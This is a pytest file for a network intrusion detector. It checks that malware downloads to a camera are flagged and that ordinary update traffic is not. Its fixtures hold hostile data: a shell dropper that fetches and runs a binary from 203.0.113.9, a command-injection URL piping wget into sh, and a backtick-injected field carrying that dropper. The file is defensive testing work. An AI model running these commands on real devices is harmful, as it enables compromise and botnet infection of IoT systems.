import random

import pytest

from redshank.synthetic.conversations import Connection
from redshank_core.incident import Kind, Outcome
from tests.detector.builders import CAMERA, CLOUD, LAPTOP, START, STRANGER, detect, joined
from tests.terminals import ARM, MIPS, PE, X86, connect, elf, http, telnet, tftp

WGET, UPDATER = "User-Agent: Wget\r\n", "User-Agent: Updater/2.1\r\n"
BROWSER = "User-Agent: Mozilla/5.0\r\nAccept-Language: en\r\nReferer: http://192.168.1.40/\r\n"
DROPPER = b"cd /tmp || cd /var/run || cd /mnt; wget http://203.0.113.9/a; chmod +x a; ./a\n"
NOISE = random.Random(1).randbytes(60_000)
NAME = "files.example.com"


def out(port=80, time=START, server=STRANGER):
    return connect(time, CAMERA, server, port)


def update(time=START, file=None, **more):
    return http(out(time=time, server=CLOUD), file or elf(), **{"host": NAME, "headers": WGET} | more)


def exploit():
    return http(connect(START, STRANGER, CAMERA, 80), path="/ping?host=a;wget+http://203.0.113.9/a+-O-|sh")


def downloads(packets):
    return [each for each in detect(packets) if each.kind == Kind.DOWNLOAD]


FOUND = {
    "by address": ("bare_address", http(out(), elf(), headers=WGET)),
    "script by address": ("bare_address", http(out(), b"#!/bin/sh\necho hello there\n", headers=WGET)),
    "odd port": ("odd_port", http(out(6001), elf(), host=NAME, headers=WGET)),
    "as a picture": ("disguised", update(file=PE, headers=UPDATER, typed="image/png")),
    "powershell": ("scripted", update(file=PE, headers="")),
    "macro": ("scripted", update(file=PE, headers="User-Agent: Mozilla/4.0 (compatible; MSIE 7.0)\r\n")),
    "agent": ("bare_address", http(out(), b"import os\nimport socket\nimport subprocess\n", headers=WGET)),
    "tftp": ("tftp", tftp(START, CAMERA, STRANGER, elf())),
    "stager": ("bare_socket", out(4444).answer(b"\0\xae\2\0").answer(PE).packets),
    "encoded stage": ("bare_socket", out(4444).answer(b"\x60\xea\0\0").answer(NOISE).ask(NOISE[:90]).packets),
    "pushed": ("bare_socket", connect(START, STRANGER, CAMERA, 4444).ask(elf()).packets),
    "script": ("dropper", update(file=DROPPER)),
    "typed": (
        "dropper",
        telnet(connect(START, STRANGER, CAMERA, 23), accepted=(b"a", b"b")).ask(DROPPER).packets,
    ),
    "every processor": ("many_processors", joined(update(START + n, elf(n)) for n in (X86, MIPS, ARM))),
    "after an exploit": ("after_exploit", exploit() + update(START + 20)),
}
HARMLESS = {
    "update": update(),
    "in a browser": update(file=PE, headers=BROWSER),
    "installer": update(file=PE, headers=UPDATER, typed="application/octet-stream"),
    "firmware by address": http(out(8001), b"\x27\x05\x19\x56" + NOISE, headers=WGET),
    "archive of programs": http(out(), b"bin/app".ljust(512, b"\0") + elf(), headers=WGET),
    "update cache": http(out(), PE, headers=UPDATER + "Range: bytes=0-3013\r\n"),
    "camera's plug-in": http(connect(START, LAPTOP, CAMERA, 80), PE, headers=BROWSER),
    "article": update(file=b"<html><pre>" + DROPPER, headers=BROWSER),
    "request missed": Connection(START, CAMERA, 40_000, CLOUD, 80).answer(bytes(900) + elf()).packets,
    "network boot": tftp(START, CAMERA, LAPTOP, PE, 1400),
    "file share": out(445, server=LAPTOP).ask(bytes(40)).answer(PE).packets,
    "a protocol for files": out(7000).ask(NOISE[:200]).answer(PE).packets,
    "long after an exploit": exploit() + update(START + 3600),
}


@pytest.mark.parametrize("name", FOUND)
def test_a_download_is_found_and_names_the_device_first(name):
    rule, packets = FOUND[name]
    (incident,) = downloads(packets)
    assert incident.evidence.rule == rule
    assert incident.summary.startswith(CAMERA.ip)


def test_a_dropper_has_succeeded_once_a_program_is_fetched():
    script = http(out(), DROPPER, headers=WGET)
    assert [each.outcome for each in downloads(script)] == [None]
    (incident,) = downloads(script + http(out(time=START + 5), elf(), headers=WGET))
    assert (incident.evidence.rule, incident.outcome) == ("dropper", Outcome.SUCCEEDED)


def test_an_exploit_that_carries_a_dropper_is_one_incident():
    packets = connect(START, STRANGER, CAMERA, 9000).ask(b"\0\0\0\1name=`" + DROPPER.strip() + b"`\n").packets
    assert [each.kind for each in detect(packets)] == [Kind.EXPLOIT]


@pytest.mark.parametrize("name", HARMLESS)
def test_an_ordinary_one_is_not(name):
    assert downloads(HARMLESS[name]) == []
